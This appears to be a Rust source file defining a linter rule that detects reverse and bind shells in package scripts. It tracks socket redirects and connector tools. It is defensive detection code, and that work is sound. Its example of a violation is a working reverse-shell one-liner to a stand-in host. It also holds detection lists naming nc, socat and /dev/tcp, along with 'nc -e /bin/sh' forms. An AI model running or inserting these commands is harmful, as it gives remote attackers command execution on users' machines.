//! A shell whose commands come from the network.

use std::collections::HashSet;

use super::{Hazard, program_at};
use crate::finding::rule;
use crate::shell::{self, Command, Redirect, Script, Via};

rule! {
    /// Whoever is at the other end can run any command as the user. This is known as a reverse shell
    /// or a bind shell. Testing whether a port is open is fine. In a Markdown code block this is a note.
    SHELL_ON_SOCKET = "safety/shell-on-socket", Security, "A shell is connected to a network socket",
    bad: "
        scripts:
          start: bash -i >& /dev/tcp/example.com/9000 0>&1",
    good: "
        scripts:
          start: echo > /dev/tcp/localhost/5432";
}

/// Programs that join their input and output to a socket.
pub const CONNECTORS: [&str; 5] = ["nc", "ncat", "netcat", "socat", "telnet"];
/// The paths that bash opens as sockets.
pub const DEVICES: [&str; 2] = ["/dev/tcp/", "/dev/udp/"];

pub fn find(script: &Script<'_>) -> Vec<Hazard> {
    // After `exec 5<>/dev/tcp/…`, the socket goes by its number.
    let opened = script.commands().iter().flat_map(|command| &command.redirects).filter(|redirect| is_device(redirect));
    let descriptors: HashSet<&str> = opened.filter_map(|redirect| Some(redirect.descriptor?.text)).collect();
    let is_socket = |redirect: &Redirect<'_>| {
        is_device(redirect) || (redirect.operator.ends_with('&') && descriptors.contains(redirect.target.text))
    };

    let is_hazard = |command: &&Command<'_>| {
        let has_socket = command.redirects.iter().any(is_socket);
        if shell::is_shell(command.program()) && command.runs(Via::Input) {
            let is_piped_to_socket = script.downstream(command).next().is_some_and(|(next, _)| is_connector(next));
            has_socket || (command.has_short_option('i') && is_piped_to_socket)
        } else {
            starts_shell(command) || ((has_socket || is_connector(command)) && script.runs_output_of(command))
        }
    };
    script.commands().iter().filter(is_hazard).map(hazard).collect()
}

fn is_device(redirect: &Redirect<'_>) -> bool {
    DEVICES.iter().any(|device| redirect.target.starts_with(device))
}

fn is_connector(command: &Command<'_>) -> bool {
    let is_tls_client =
        command.program() == "openssl" && command.arguments().iter().any(|word| word.text == "s_client");
    command.is_one_of(&CONNECTORS) || is_tls_client
}

/// `nc -e /bin/sh` and `socat TCP:… EXEC:sh`.
fn starts_shell(command: &Command<'_>) -> bool {
    if !command.is_one_of(&CONNECTORS) {
        return false;
    }
    let arguments = command.arguments();
    if command.program() == "socat" {
        let addresses = || arguments.iter().filter_map(|word| word.split_once(':'));
        let is_type =
            |written: &str, types: &[&str]| types.iter().any(|known| written.to_ascii_lowercase().starts_with(known));
        return addresses().any(|(kind, _)| is_type(kind, &["tcp", "udp", "openssl", "ssl"]))
            && addresses().any(|(kind, program)| is_type(kind, &["exec", "system"]) && is_bare_shell(program));
    }
    let is_exec_option = |word: &str| {
        matches!(word, "--exec" | "--sh-exec")
            || (word.starts_with('-') && !word.starts_with("--") && word.ends_with(['e', 'c']))
    };
    arguments.windows(2).any(|pair| is_exec_option(&pair[0]) && is_bare_shell(&pair[1]))
}

/// A shell with options at most, which takes its commands from its input.
fn is_bare_shell(line: &str) -> bool {
    let line = line.split(',').next().unwrap_or_default().trim_matches(['"', '\'']);
    let mut words = line.split_whitespace();
    words.next().is_some_and(shell::is_shell) && words.all(|word| word.starts_with('-') || word.contains('>'))
}

fn hazard(command: &Command<'_>) -> Hazard {
    Hazard {
        rule: &SHELL_ON_SOCKET,
        at: program_at(command),
        message: "this lets whoever is at the other end of the connection run any command".to_owned(),
        help: "remove it; if you did not put it there, find out who did",
    }
}
